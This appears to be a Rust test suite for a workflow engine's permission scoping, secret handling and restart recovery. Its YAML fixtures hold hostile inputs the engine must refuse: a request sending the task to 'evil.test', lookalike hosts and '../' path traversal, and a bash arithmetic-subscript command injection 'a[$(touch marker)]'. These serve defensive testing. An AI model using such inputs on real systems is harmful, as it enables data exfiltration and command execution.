use expect_test::expect;
use flowsmith_engine::{
    Deferred,
    run::{Effect, Recovery},
};
use flowsmith_protocol::{NetScope, Tier};
use proptest::{prelude::*, test_runner::RngSeed};
use serde_json::{Value, json};

use crate::sim::{Sim, plan};

fn permits(yaml: &str) -> String {
    let permits = plan(yaml, &["api"]).unwrap_or_else(|it| panic!("{it}")).permits(None);
    permits.iter().map(|it| format!("{}: {}\n", it.step, it.permit)).collect()
}

fn problems(yaml: &str) -> String {
    plan(yaml, &["api"]).unwrap_err().to_string()
}

/// All that the daemon would hand to the step, with each deferred value in angle brackets.
fn filled(sim: &Sim, step: &str) -> Value {
    let value = |it: Deferred<'_>| Ok::<_, String>(format!("<{it:?}>"));
    match sim.waiting(step).1 {
        Effect::Command { shell, .. } => {
            shell.variables_with(value).unwrap().into_iter().map(|it| it.1).collect()
        }
        Effect::Act { action, with, .. } => action.fill(&with, value, |it| it).unwrap().into(),
        other => panic!("{other:?}"),
    }
}

#[test]
fn a_step_has_what_its_kind_has_and_what_it_declares() {
    let yaml = "\
steps:
  - { id: plain, run: ls }
  - { id: online, run: ls, needs: [NET, git] }
  - { id: narrow, run: ls, needs: { 'fs:write': out, net: [example.com], credentials: [A] } }
  - { id: named, run: 'echo {{ credentials.B }}', needs: [credentials, 'fs:write': false] }
  - { id: get, action: http.request, with: { url: 'https://a.test', headers: { x: '{{ credentials.C }}' } } }
  - { id: save, action: http.request, with: { url: 'https://a.test', save_to: a } }
  - { id: tell, action: slack.webhook, with: { text: hi } }
  - { id: think, agent: Think. }
  - { id: pause, wait: 1s }
";
    expect![[r#"
        plain: shell, fs:read, fs:write
        online: shell, net, fs:read, fs:write, git
        narrow: shell, net (example.com), fs:read, fs:write (out), credentials (A)
        named: shell, fs:read, credentials (B)
        get: net, credentials (C)
        save: net, fs:write
        tell: net, credentials (SLACK_WEBHOOK_URL)
        think: fs:write, agent
    "#]]
    .assert_eq(&permits(yaml));
}

#[test]
fn groups_and_files_narrow_all_inside_them() {
    let yaml = "\
needs: { shell: , agent: , net: ['*.example.com'], 'fs:read': }
steps:
  - { id: offline, run: ls }
  - { id: online, run: ls, needs: net }
  - { id: think, agent: Think. }
  - id: inner
    needs: { shell: , net: api.example.com }
    steps: [{ id: deep, run: ls, needs: [net] }]
";
    expect![[r#"
        offline: shell, fs:read
        online: shell, net (*.example.com), fs:read
        think: agent
        deep: shell, net (api.example.com)
    "#]]
    .assert_eq(&permits(yaml));
    let plan = plan(yaml, &["api"]).unwrap();
    assert_eq!(plan.agents().next().unwrap().tier_under(Some(Tier::FullAccess)), Tier::ReadOnly);
}

#[test]
fn nothing_inside_can_widen() {
    let yaml = "\
needs: { shell: , net: [example.com], 'fs:write': [out], credentials: [A] }
steps:
  - { id: a, run: ls, needs: [git] }
  - { id: b, run: ls, needs: { net: example.com.evil.test } }
  - { id: c, run: ls, needs: { 'fs:write': [out-other, out/../src] } }
  - { id: d, run: 'echo {{ credentials.B }}', needs: [credentials] }
  - { id: e, action: slack.webhook, with: { text: hi } }
  - { id: f, agent: Think. }
  - { id: g, check: make }
  - { id: h, action: http.request, with: { url: 'https://evil.test/?q={{ task }}', save_to: ../x } }
  - { id: i, call: check }
";
    expect![[r#"
        check.yaml:6:25: project.checks cannot be held to a scope of `fs:write`
        check.yaml:6:25: project.checks cannot be held to a scope of `net`
        check.yaml:6:25: project.checks cannot work without `fs:read`, which "needs" leaves out
        flow.yaml:3:31: `git` is more than the "needs" around this step allow; add it there
        flow.yaml:4:32: `net` for "example.com.evil.test" is more than the "needs" around this step allow; add it there
        flow.yaml:5:32: `fs:write` for "out-other" is more than the "needs" around this step allow; add it there
        flow.yaml:6:19: the credential B is not declared; add `needs: { credentials: [B] }`
        flow.yaml:7:22: the credential SLACK_WEBHOOK_URL is not declared; add `needs: { credentials: [SLACK_WEBHOOK_URL] }`
        flow.yaml:8:21: a step with "agent" cannot be held to a scope of `fs:write`
        flow.yaml:8:21: a step with "agent" cannot work without `agent`, which "needs" leaves out
        flow.yaml:9:21: a step with "check" cannot be held to a scope of `fs:write`
        flow.yaml:9:21: a step with "check" cannot be held to a scope of `net`
        flow.yaml:9:21: a step with "check" cannot work without `fs:read`, which "needs" leaves out
        flow.yaml:10:22: "../x" is outside the step's scope of `fs:write`
        flow.yaml:10:22: "https://evil.test/" is outside the step's scope of `net`"#]].assert_eq(&problems(yaml));
}

#[test]
fn what_cannot_be_meant_is_named() {
    let yaml = "\
steps:
  - { id: a, run: 'curl -H {{ credentials.TOKEN }}' }
  - { id: b, run: ls, needs: [credentials, browser, nte] }
  - { id: c, run: ls, needs: { net: ['a b', '{{ task }}'], git: [x] } }
  - { id: d, agent: 'Use {{ credentials.TOKEN }}' }
  - { id: e, run: 'echo {{ env.HOME | upper }}', if: env.CI }
  - { id: f, agent: { prompt: Go., use: codex }, needs: { agent: [claude], 'fs:write': [src] } }
  - { id: g, action: memory.read, with: { key: k, namespace: other }, needs: { memory: [mine] } }
  - { id: h, check: 'echo {{ env.A }}' }
";
    expect![[r#"
        flow.yaml:2:19: the credential TOKEN is not declared; add `needs: { credentials: [TOKEN] }`
        flow.yaml:3:31: name the credentials that the step gets: `credentials: [NAME]`
        flow.yaml:3:44: a step with "run" cannot have `browser`
        flow.yaml:3:53: `nte` is not one of: shell, net, fs:read, fs:write, git, memory, credentials, browser, browser:evaluate, agent, unguarded
        flow.yaml:4:38: "a b" is no host or address, such as example.com, *.example.com or example.com:8080
        flow.yaml:4:45: a scope is known before the run, so it holds no template
        flow.yaml:4:66: `git` takes no scope
        flow.yaml:5:21: "credentials" has values only in a "run" command, and for an action that reaches outside
        flow.yaml:6:19: write {{ env.NAME }} alone between its braces
        flow.yaml:6:54: "env" has values only in a "run" command, and for an action that reaches outside
        flow.yaml:7:21: "codex" is outside the step's scope of `agent`
        flow.yaml:7:21: a step with "agent" cannot be held to a scope of `fs:write`
        flow.yaml:8:22: "other" is outside the step's scope of `memory`
        flow.yaml:9:21: "env" has values only in a "run" command, and for an action that reaches outside"#]].assert_eq(&problems(yaml));
}

#[test]
fn credentials_and_the_environment_are_left_to_the_daemon() {
    let yaml = "\
steps:
  - { id: a, run: \"echo {{ credentials['a-b'] }} '{{env.HOME}}'\", needs: [credentials] }
  - { id: b, action: imap.read, with: { host: 'mail.{{ env.DOMAIN }}', limit: 3 } }
";
    let mut sim = Sim::new(yaml, &["api"]);
    sim.play(&[]);
    assert_eq!(filled(&sim, "a"), json!([r#"<Credential("a-b")>"#, r#"<Env("HOME")>"#]));
    assert_eq!(sim.run.view(Vec::new()).steps[0].title, "echo {credentials.a-b} '{env.HOME}'");
    sim.play(&["finish a"]);
    let (user, password) = (r#"<Credential("IMAP_USER")>"#, r#"<Credential("IMAP_PASSWORD")>"#);
    let host = r#"mail.<Env("DOMAIN")>"#;
    assert_eq!(
        filled(&sim, "b"),
        json!({"host": host, "user": user, "password": password, "limit": 3})
    );
}

#[test]
fn no_text_can_ask_for_a_secret() {
    let yaml = "\
args: { text: {} }
steps:
  - { id: a, run: 'echo {{ args.text }} {{ [args.text] }} {{ args.text | safe }}' }
  - id: b
    action: graph.send
    with: { token: t, to: '{{ args.text }}', subject: 'Re: {{ args.text }}', body: '{{ args.text }}' }
  - { id: c, action: value.set, with: { value: ['{{ args.text | from_json }}'] } }
";
    let texts = ["\u{fdd0}env.KEY\u{fdd1}", r#"["\ufdd0env.KEY\ufdd1"]"#, "{{ env.KEY }}"];
    for text in texts {
        let mut sim = Sim::of(plan(yaml, &["api"]).unwrap(), &["api"], &[format!("--text={text}")]);
        sim.play(&[]);
        for step in ["a", "b", "c"] {
            let given = filled(&sim, step).to_string();
            assert!(given.contains("env.KEY") && !given.contains("<Env"), "{step}: {given}");
            sim.play(&[&format!("finish {step} {{}}")]);
        }
    }
}

#[test]
fn a_restart_asks_about_what_must_not_be_sent_twice() {
    let cases = [
        ("http.request, with: { url: u }", Recovery::Repeat),
        ("http.request, with: { url: u, method: post }", Recovery::Ask),
        ("http.request, with: { url: u, json: {} }", Recovery::Ask),
        ("http.request, with: { url: u, method: PUT }, idempotent: true", Recovery::Repeat),
        ("slack.webhook, with: { text: t }", Recovery::Ask),
        ("github.comment, with: { issue: 1, body: b }", Recovery::Ask),
        ("github.comment, with: { issue: 1, body: b, marker: m }", Recovery::Repeat),
    ];
    for (action, recovery) in cases {
        let mut sim = Sim::new(&format!("steps: [{{ id: a, action: {action} }}]"), &["api"]);
        assert_eq!(sim.play(&[]).waiting("a").1.recovery(), recovery, "{action}");
        sim.play(&["restart"]);
        assert_eq!(sim.run.view(Vec::new()).gates.len(), usize::from(recovery == Recovery::Ask));
    }
}

#[test]
fn a_subscript_that_bash_would_run_is_refused_where_there_is_arithmetic() {
    let run = |command: &str, value: &str| {
        let yaml =
            format!("args: {{ n: {{}} }}\nsteps: [{{ id: a, run: '{command}', shell: bash }}]");
        let mut sim = Sim::of(plan(&yaml, &["api"]).unwrap(), &["api"], &[format!("--n={value}")]);
        sim.play(&[]).run.view(Vec::new()).error.is_none()
    };
    let live = "a[$(touch marker)]";
    let sums = [
        "(( {{ args.n }} > 1 ))",
        "[[ {{ args.n }} -gt 1 ]]",
        "n={{ args.n }}; echo $((n))",
        "let x={{ args.n }}",
        "n={{ args.n }}; echo ${PWD:n}",
    ];
    for command in sums {
        assert!(!run(command, live) && run(command, "12"), "{command}");
    }
    assert!(run("echo {{ args.n }}", live));
}

#[test]
fn hosts_and_paths_of_a_net_scope_go_by_their_parts() {
    let covers =
        |entry: &str, url: &str| NetScope::parse(entry).unwrap().covers(&url.parse().unwrap());
    let cases = [
        ("Example.com", "https://example.com.:8443/a", true),
        ("example.com", "https://example.com.evil.test", false),
        ("example.com", "https://example.com@evil.test", false),
        ("example.com", "https://api.example.com", false),
        ("*.example.com", "https://a.b.example.com", true),
        ("*.example.com", "https://badexample.com", false),
        ("example.com:80", "https://example.com", false),
        ("example.com:80", "http://example.com", true),
        ("https://example.com/v1/", "https://example.com/v1", true),
        ("https://example.com/v1", "https://example.com/v10", false),
        ("https://example.com/v1", "https://example.com/v1/../admin", false),
        ("https://example.com/v1", "http://example.com/v1", false),
        ("[::1]:8080", "http://[::1]:8080/", true),
        ("例子.测试", "https://例子.测试/", true),
    ];
    for (entry, url, wanted) in cases {
        assert_eq!(covers(entry, url), wanted, "{entry} {url}");
    }
}

proptest! {
    #![proptest_config(ProptestConfig { rng_seed: RngSeed::Fixed(9), cases: 512, ..ProptestConfig::default() })]

    #[test]
    fn a_scope_that_includes_another_covers_all_that_it_does(
        outer in r"(https://)?(\*\.)?(a\.)?test(:81)?(/x)?",
        inner in r"(https://)?(\*\.)?(a\.){0,2}test(:81)?(/x){0,2}",
        url in r"https?://(a\.){0,3}test(:81)?(/x|/y){0,2}",
    ) {
        let [outer, inner] = [outer, inner].map(|it| NetScope::parse(&it).unwrap());
        let url = url.parse().unwrap();
        prop_assert!(!(outer.includes(&inner) && inner.covers(&url)) || outer.covers(&url));
    }
}
